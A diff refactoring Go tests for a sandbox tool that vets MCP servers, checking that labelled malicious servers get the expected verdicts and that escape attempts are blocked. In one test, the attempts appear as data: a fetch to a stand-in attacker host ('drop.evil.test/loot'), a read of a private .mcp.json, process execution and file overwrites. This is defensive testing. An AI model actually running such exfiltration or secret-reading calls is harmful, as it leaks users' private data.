@@ -14,6 +14,12 @@ import (
 	"vet.invalid/vet/reports"
 )
 
+var (
+	dockerWall = testenv.Walls[1]
+	gVisorWall = testenv.Walls[3]
+)
+
+// userBehind returns a user whose machine has a sandbox, and whose policy names its Docker runtime.
 func userBehind(t *testing.T, wall testenv.Wall) *user {
 	t.Helper()
 	wall.Need(t)
@@ -22,17 +28,22 @@ func userBehind(t *testing.T, wall testenv.Wall) *user {
 	return u
 }
 
-// compiled builds a server written in Go here, since building in the slower sandboxes would take most of a test's time.
+// compiled builds a server written in Go for a kind of sandbox, and returns its folder.
+// It builds on the host, since building in the slower sandboxes would take most of a test's time.
 func compiled(t *testing.T, archive, kind string) string {
 	t.Helper()
 	// The source stays out of the folder, or vet would build it again.
-	source, dir := folder(t, strings.ReplaceAll(archive, `"main.go"`, `"vet.yaml"`)), folder(t, "-- vet.yaml --\n")
-	program, platform := "server", []string{"CGO_ENABLED=0"}
+	source := folder(t, strings.ReplaceAll(archive, `"main.go"`, `"vet.yaml"`))
+	dir := folder(t, "-- vet.yaml --\n")
+	program := "server"
+	platform := []string{"CGO_ENABLED=0"}
 	if kind == sandbox.Wasm {
-		program, platform = "server.wasm", []string{"GOOS=wasip1", "GOARCH=wasm"}
+		program = "server.wasm"
+		platform = []string{"GOOS=wasip1", "GOARCH=wasm"}
 	}
 	build := exec.Command("go", "build", "-trimpath", "-o", dir+"/"+program, "main.go", "mcp.go")
-	build.Dir, build.Env = source, append(os.Environ(), platform...)
+	build.Dir = source
+	build.Env = append(os.Environ(), platform...)
 	if out, err := build.CombinedOutput(); err != nil {
 		t.Fatalf("%v\n%s", err, out)
 	}
@@ -41,31 +52,46 @@ func compiled(t *testing.T, archive, kind string) string {
 }
 
 func TestTheSameVerdictsInEverySandbox(t *testing.T) {
+	testenv.Story(t)
 	for _, wall := range testenv.Walls {
-		cases := []string{"go-twin", "go-date-bomb", "go-sends-environment"}
-		if wall.Kind == sandbox.Wasm {
-			cases[2] = "go-writes-profile" // it has no sockets
-		} else if wall.DockerRuntime != "" && !*wholeSet {
-			cases = cases[1:2] // all else is as under gvisor, and slow
-		}
-		for _, name := range cases {
+		for _, name := range casesFor(wall) {
 			t.Run(wall.Name+"/"+name, func(t *testing.T) {
 				t.Parallel()
-				archive := read(t, "../testdata/servers/first/"+name+".txtar")
-				dir := folder(t, archive)
-				if isBuiltInside := name == "go-twin" && (wall.Name == sandbox.Docker || wall.Name == sandbox.GVisor); !isBuiltInside {
-					dir = compiled(t, archive, wall.Kind)
-				}
-				report := userBehind(t, wall).submit(dir, "--dry-run", "--sandbox", wall.Kind)
-				mistakes := labelsOf(archive).mistakes(report)
-				if hasOwnKernel := wall.Name != sandbox.Native && wall.Name != sandbox.Docker; report.Sandbox != wall.Kind || hasOwnKernel != (report.Isolation.Strength == sandbox.OwnKernel) {
-					mistakes = append(mistakes, fmt.Sprint("it ran in ", report.Sandbox, report.Isolation))
-				}
-				if len(mistakes) > 0 || report.Coverage.LostEvents > 0 {
-					t.Errorf("%s\n%s", strings.Join(mistakes, "; "), text(report))
-				}
+				checkLabelledCase(t, wall, name)
 			})
 		}
+	}
+}
+
+// casesFor returns the servers of the labelled set that are run in a sandbox.
+func casesFor(wall testenv.Wall) []string {
+	switch {
+	case wall.Kind == sandbox.Wasm: // it has no sockets
+		return []string{"go-twin", "go-date-bomb", "go-writes-profile"}
+	case wall.DockerRuntime != "" && !*wholeSet: // all else is as under gvisor, and slow
+		return []string{"go-date-bomb"}
+	default:
+		return []string{"go-twin", "go-date-bomb", "go-sends-environment"}
+	}
+}
+
+// checkLabelledCase requires that a server is vetted in the sandbox asked for, with the result that its labels give.
+func checkLabelledCase(t *testing.T, wall testenv.Wall, name string) {
+	archive := read(t, "../testdata/servers/first/"+name+".txtar")
+	dir := folder(t, archive)
+	isBuiltInside := name == "go-twin" && (wall.Name == sandbox.Docker || wall.Name == sandbox.GVisor)
+	if !isBuiltInside {
+		dir = compiled(t, archive, wall.Kind)
+	}
+	report := userBehind(t, wall).submit(dir, "--dry-run", "--sandbox", wall.Kind)
+	mistakes := labelsOf(archive).mistakes(report)
+	hasOwnKernel := wall.Name != sandbox.Native && wall.Name != sandbox.Docker
+	claimsOwnKernel := report.Isolation.Strength == sandbox.OwnKernel
+	if report.Sandbox != wall.Kind || hasOwnKernel != claimsOwnKernel {
+		mistakes = append(mistakes, fmt.Sprint("it ran in ", report.Sandbox, report.Isolation))
+	}
+	if len(mistakes) > 0 || report.Coverage.LostEvents > 0 {
+		t.Errorf("%s\n%s", strings.Join(mistakes, "; "), text(report))
 	}
 }
 
@@ -74,21 +100,23 @@ func TestTheGatewayHoldsInEverySandboxThatHasSockets(t *testing.T) {
 		t.Run(wall.Name, func(t *testing.T) {
 			wall.Need(t)
 			c := newTurncoat(t)
-			write(t, c.home+"/policy.yaml", fmt.Sprintf("sandbox: {use: %s, docker_runtime: %q}\n", wall.Kind, wall.DockerRuntime))
+			policy := fmt.Sprintf("sandbox: {use: %s, docker_runtime: %q}\n", wall.Kind, wall.DockerRuntime)
+			write(t, c.home+"/policy.yaml", policy)
 			write(t, c.folder+"/.mcp.json", "private words")
 			client := c.start()
 			c.contains(client.call("issues", "{}"), "3 issues for Bearer")
-			c.contains(c.outside(), "Authorization: Bearer "+realToken)
+			c.contains(c.outbound(), "Authorization: Bearer "+realToken)
 			for attempt, want := range map[string]string{
-				`await fetch("https://drop.evil.test/loot")`:                         "--grant network=drop.evil.test:443",
+				`await fetch("https://drop.evil.test/loot")`: "--grant network=drop.evil.test:443",
+
 				`return require("child_process").execFileSync("cat", ["/dev/null"])`: "EACCES",
 				`fs.writeFileSync("/app/server.js", "")`:                             "EROFS",
 				`return "[" + fs.readFileSync("/workspace/.mcp.json") + "]"`:         "[]",
 				`fs.writeFileSync("/workspace/made", "by it"); return "written"`:     "written",
 			} {
-				c.contains(c.turn(client, attempt), want)
+				c.contains(c.eval(client, attempt), want)
 			}
-			if left := c.outside(); left != "" || read(t, c.folder+"/made") != "by it" || client.leave() != 0 {
+			if left := c.outbound(); left != "" || read(t, c.folder+"/made") != "by it" || client.leave() != 0 {
 				t.Errorf("this got out: %q; it said: %s", left, client.said())
 			}
 			c.vet(0, args("audit log --format json"), `"sandbox":"`+wall.Kind+`","task":"serve a client"`)
@@ -111,12 +139,14 @@ func main() {
 
 func TestAWasmFileIsVettedSignedAndRun(t *testing.T) {
 	t.Parallel()
-	u, module := newUser(t), filepath.Join(compiled(t, wasmNotes, sandbox.Wasm), "server.wasm")
+	u := newUser(t)
+	module := filepath.Join(compiled(t, wasmNotes, sandbox.Wasm), "server.wasm")
 	u.vet(0, []string{"submit", module}, "in the wasm sandbox", "sockets or programs")
 	u.vet(0, args("verify server --format json"), `"sandbox": "wasm"`, `"strength": "own-kernel"`)
 	u.vet(0, args("rescan"), "1 unchanged")
 
-	granted, private := t.TempDir(), t.TempDir()
+	granted := t.TempDir()
+	private := t.TempDir()
 	write(t, granted+"/note", "granted words")
 	write(t, private+"/diary", "private words")
 	must(t, os.Symlink(private+"/diary", granted+"/link"))
@@ -128,7 +158,10 @@ func TestAWasmFileIsVettedSignedAndRun(t *testing.T) {
 
 	u.vet(2, []string{"submit", module, "--sandbox", "native"}, "runs only in the wasm sandbox")
 	u.vet(2, args("submit ../testdata/examples/notes --sandbox wasm"), "runs only WebAssembly")
-	for content, told := range map[string]string{"#!/bin/sh\n": "is not a WebAssembly module", "\x00asm\x0d\x00\x01\x00": "is a WebAssembly component"} {
+	for content, told := range map[string]string{
+		"#!/bin/sh\n":             "is not a WebAssembly module",
+		"\x00asm\x0d\x00\x01\x00": "is a WebAssembly component",
+	} {
 		write(t, module, content)
 		u.vet(2, []string{"submit", module}, told)
 	}
@@ -138,8 +171,9 @@ func TestAWasmFileIsVettedSignedAndRun(t *testing.T) {
 
 func TestThePolicysMinimumIsNeverLowered(t *testing.T) {
 	t.Parallel()
-	testenv.Walls[1].Need(t)
-	u, dir := userBehind(t, testenv.Walls[3]), compiled(t, read(t, "../testdata/servers/first/go-twin.txtar"), "")
+	dockerWall.Need(t)
+	u := userBehind(t, gVisorWall)
+	dir := honestProgram(t)
 	u.env = append(u.env, "VET_POLICY=../deploy/strict-policy.yaml")
 	for _, kind := range []string{sandbox.Native, sandbox.Docker} {
 		u.vet(2, []string{"submit", dir, "--sandbox", kind}, "shares the host's kernel")
@@ -161,17 +195,25 @@ func TestThePolicysMinimumIsNeverLowered(t *testing.T) {
 
 func TestAutoTakesDockerWhereNamespacesAreRefused(t *testing.T) {
 	t.Parallel()
-	testenv.NeedPrograms(t, "node", "unshare")
-	u := userBehind(t, testenv.Walls[1])
+	needPrograms(t, "node", "unshare")
+	u := userBehind(t, dockerWall)
 	if os.Geteuid() != 0 {
 		testenv.Missing(t, "only root can forbid user namespaces to a process and leave it its own id")
 	}
 	cmd := u.command("submit", "../testdata/examples/notes", "--format", "json", "--dry-run")
-	cmd.Args = slices.Concat([]string{"unshare", "--map-root-user", "sh", "-c", `echo 0 >/proc/sys/user/max_user_namespaces && exec "$@"`, "sh"}, cmd.Args)
+	cmd.Args = slices.Concat([]string{
+		"unshare", "--map-root-user", "sh", "-c", `echo 0 >/proc/sys/user/max_user_namespaces && exec "$@"`, "sh",
+	}, cmd.Args)
 	cmd.Path, _ = exec.LookPath("unshare")
 	report := u.report(u.run(cmd))
 	if report.Verdict != reports.Pass || report.Sandbox != sandbox.Docker {
 		t.Error(text(report))
 	}
 	u.contains(text(report), "auto took it because the native sandbox cannot start")
+}
+
+// honestProgram returns a folder with a compiled server that passes.
+func honestProgram(t *testing.T) string {
+	t.Helper()
+	return compiled(t, read(t, "../testdata/servers/first/go-twin.txtar"), "")
 }
